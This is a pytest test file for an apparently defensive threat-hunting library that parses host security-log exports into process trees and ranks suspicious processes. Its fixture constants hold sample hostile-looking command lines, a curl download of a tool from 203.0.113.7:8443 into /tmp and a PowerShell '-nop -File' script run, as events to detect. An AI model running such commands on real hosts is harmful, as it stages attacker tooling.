"""Every case of `exports/expected.csv`, by the library and by its job. Flows' sums are in `flows/`."""

import csv
import json
from datetime import UTC, datetime

import polars as pl
import pytest

from crosshunt.errors import UserError
from crosshunt.readers.hosts import read_hosts

WINDOWS = (
    5312,
    21,
    r"powershell.exe -nop -File C:\Users\ann\sync.ps1",
    r"\powershell.exe",
    5200,
    r"\cmd.exe",
)
LINUX = (1520, 10, "curl -o /tmp/tool https://203.0.113.7:8443/tool", "/usr/bin/curl", 1500, "/usr/bin/bash")
ATTRIBUTES = ("EVENT_CONNECT", "EVENT_DNS_QUERY", "EVENT_WRITE_PROGRAM", "203.0.113.7", "8443")
NO_HOST = {"eventviewer.csv": {"eventviewer"}, "auditd_joined_lines.log": {"auditd_joined_lines"}}


@pytest.fixture(scope="module")
def cases(shared):
    """By job: each file, the options that it needs, and its right result in words."""
    found = {}
    with (shared / "exports/expected.csv").open(encoding="utf-8") as file:
        for row in csv.DictReader(file):
            options = {"encoding": "cp1252"} if "cp1252" in row["file"] else {}
            found.setdefault(row["job"], []).append(
                (shared / "exports" / row["file"], options, row["expected"])
            )
    assert sum(map(len, found.values())) == 72
    return found


@pytest.fixture(scope="module")
def hosts(cases):
    return {path.name: (read_hosts(path, **options), said) for path, options, said in cases["transfer_p3"]}


def process(behaviours, pid):
    own = behaviours.processes.filter(pid=pid).sort("first_seen").row(0, named=True)
    return own | {
        "names": {name for names in behaviours.describe(own["behaviour"]).values() for name in names}
    }


def test_each_host_export_gives_its_processes_and_their_tree(hosts):
    for name, (behaviours, said) in hosts.items():
        assert len(behaviours.processes) == int(said.split()[0]), name
        assert all(notice.startswith("Skipped 1 record of other") for notice in behaviours.notices), name
        if name == "defender_device_events.csv":
            continue
        pid, second, command, program, parent_pid, parent_program = LINUX if "curl" in said else WINDOWS
        own, machines = process(behaviours, pid), {"web-01"} if "curl" in said else {"ws-01", "ws-02"}
        assert set(behaviours.processes["host"]) == NO_HOST.get(name, machines), name
        assert own["first_seen"].replace(microsecond=0) == datetime(2024, 4, 19, 9, 0, second, tzinfo=UTC), (
            name
        )
        assert (own["command_line"], own["parent_id"]) == (
            command,
            process(behaviours, parent_pid)["process_id"],
        ), name
        assert own["program"].endswith(program), name
        assert own["parent_program"].endswith(parent_program), name
        assert {
            word for word in (*ATTRIBUTES, "files.example.net") if word in said.replace(command, "")
        } <= own["names"], name


def test_the_details_that_single_exports_are_about(hosts):
    opened = hosts["defender_device_events.csv"][0]
    assert sorted(opened.processes["pid"]) == [5312, 6000]
    assert all("EVENT_OPEN_PROCESS" in process(opened, pid)["names"] for pid in (5312, 6000))
    sentinel = hosts["sentinel_securityevent.csv"][0]
    assert process(sentinel, 5312)["user"] == r"EXAMPLE\ann"
    assert "EVENT_EXIT" in process(sentinel, 6000)["names"]
    assert process(hosts["splunk_4688_classic.csv"][0], 5312)["user"] == "ann"
    assert process(hosts["wazuh_archives.json"][0], 5200)["command_line"] == "cmd.exe /c start.bat && exit"
    assert hosts["edr_cp1252.csv"][0].processes["command_line"].str.contains("Übersicht.docx").any()


def test_text_in_another_encoding_is_refused_with_the_option_that_reads_it(shared):
    with pytest.raises(UserError, match="encoding=cp1252"):
        read_hosts(shared / "exports/edr_cp1252.csv")


def test_one_run_reads_a_folder_of_every_host_export_and_lists_each_files_layout(cases, run_job, tmp_path):
    for path, _, _ in cases["transfer_p3"]:
        if "cp1252" not in path.name:
            (tmp_path / path.name).symlink_to(path)
    run = run_job("transfer_p3", target=tmp_path)
    layouts = json.loads(run.path("run.json").read_text())["layouts"]["target"]
    assert {name.partition("/")[0] for name in layouts} == {path.name for path in tmp_path.iterdir()}
    assert all(read["layout"] and read["fields"] for reads in layouts.values() for read in reads)
    assert {5312, 1520} <= set(pl.read_csv(run.path("ranking.csv"))["pid"])


@pytest.mark.parametrize("job", ["transfer_p3", "flow_transfer", "select_features"])
def test_each_export_through_its_job(cases, run_job, job):
    """Of the host logs, which the test above reads together, every tenth."""
    for path, options, said in cases[job][5::10] if job == "transfer_p3" else cases[job]:
        run = run_job(job, **{"source" if job == "select_features" else "target": path}, **options)
        assert json.loads(run.path("run.json").read_text())["layouts"], path.name
        if job == "transfer_p3":
            assert len(pl.read_csv(run.path("ranking.csv"))) == int(said.split()[0]), path.name
        if job == "flow_transfer":
            alerts = pl.read_csv(run.path("alerts.csv"))
            assert alerts["host", "peer"].rows() == [("10.0.0.5", "10.0.0.9")] * ("no alert" not in said), (
                path.name
            )
            assert not run.paths("metrics.json"), path.name
